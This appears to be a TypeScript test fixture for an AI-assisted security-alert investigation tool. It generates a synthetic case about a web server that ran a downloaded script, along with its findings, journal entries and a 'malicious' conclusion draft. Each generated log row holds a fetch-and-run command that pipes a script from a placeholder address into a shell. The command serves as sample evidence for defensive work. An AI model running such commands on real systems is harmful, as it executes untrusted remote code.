// A made-up case, for trying a model out. It holds none of the organisation's records.
import { toAlert } from "../../alerts/alert.js";
import type { CaseFile } from "../../domain/case.js";
import type { ConclusionDraft } from "../../domain/conclusion.js";
import type { Evidence } from "../../domain/evidence.js";
import type { Finding } from "../../domain/findings.js";
import { journalNote, type JournalEntry } from "../../domain/journal.js";
import { NO_LINKS } from "../../domain/links.js";
import { NO_PEOPLE } from "../../domain/people.js";
import type { ResultRow } from "../../domain/tools.js";

const AT = "2026-03-04T02:00:05Z";
const ALERT = `[High] Script downloaded and run on a web server\nTime: ${AT}\nHost: web-1\nUser: deploy`;

const times = <T>(length: number, make: (index: number) => T): T[] =>
  Array.from({ length }, (_, index) => make(index));

const command = (index: number): string =>
  `sh -c curl -fsS http://203.0.113.${index + 1}/setup-${index}.sh | sh`;

function row(index: number): ResultRow {
  const fields = {
    "@timestamp": AT,
    "host.name": `web-${index + 1}`,
    "user.name": "deploy",
    "process.pid": String(4100 + index),
    "process.parent.pid": String(900 + index),
    "process.command_line": command(index),
  };
  return { record: { source: "processes", at: AT, fields, facets: {} }, computed: {} };
}

/** More rows than one page shows. */
export function sampleResult(id: string, tool: string): Evidence {
  const rows = times(80, row);
  const call = {
    id,
    role: "endpoint",
    round: 1,
    toolset: "logs",
    tool,
    arguments: "{}",
    at: AT,
    durationMs: 0,
  };
  return { ...call, status: "ok", code: null, rowCount: rows.length, truncated: false, rows, notes: [] };
}

function finding(index: number): Finding {
  return {
    id: `F${index + 1}`,
    expert: "endpoint",
    round: 1,
    kind: "positive",
    claim:
      `At ${AT} the user deploy ran ${command(index)} on web-${index + 1}, as process ${4100 + index}. ` +
      `Its parent was the web server's worker ${900 + index}, which started no shell in the 30 days before.`,
    citations: [{ evidenceId: "E1", quote: command(index), basis: "primary", rows: [index], times: [AT] }],
    verified: true,
    problems: [],
    score: 0.9,
    reason: "The row shows it.",
  };
}

function entry(index: number): JournalEntry {
  const text =
    `The web server on web-${index + 1} started a shell that fetched a script from 203.0.113.${index + 1}. ` +
    "No deploy was under way, so find the request that caused it and what the script did.";
  const note = journalNote("observation", "medium", text, [`F${index + 1}`]);
  return { ...note, phase: "discovery", round: 1, at: AT, author: null };
}

export const SAMPLE_DRAFT: ConclusionDraft = {
  verdict: "malicious",
  headline: "a web server ran an outsider's script",
  summary: "The web server started a shell, which fetched a script from an unknown address and ran it.",
  facts: [{ text: "The web server's worker started the shell.", findingIds: ["F1"] }],
  explainedBy: [],
  otherConcerns: [],
  notSeen: [],
  nextSteps: ["Isolate web-1."],
};

/** A `full` case fills the room that prompts give to the Journal and to findings. */
export function sampleCase(size: "full" | "small"): CaseFile {
  const length = size === "full" ? 36 : 1;
  return {
    id: 1,
    state: "investigating",
    isHunt: false,
    alert: toAlert(ALERT),
    thread: null,
    repeats: 0,
    startedBy: null,
    mode: "team",
    phase: "discovery",
    version: 1,
    turn: 0,
    revision: 0,
    leaning: null,
    verdict: null,
    escalate: false,
    concerns: 0,
    needsPerson: null,
    endReason: null,
    owner: null,
    folded: null,
    incidentId: null,
    incidentCases: [],
    links: NO_LINKS,
    summary: null,
    createdAt: AT,
    updatedAt: AT,
    progress: {},
    hasReplyInInbox: false,
    journal: times(length, entry),
    rounds: [],
    findings: times(length, finding),
    conclusions: [],
    replies: [],
    questions: [],
    approvals: [],
    evidence: [],
    modelCalls: [],
    scans: [],
    checkRuns: [],
    rechecks: [],
    precedent: null,
    actions: [],
    ...NO_PEOPLE,
  };
}
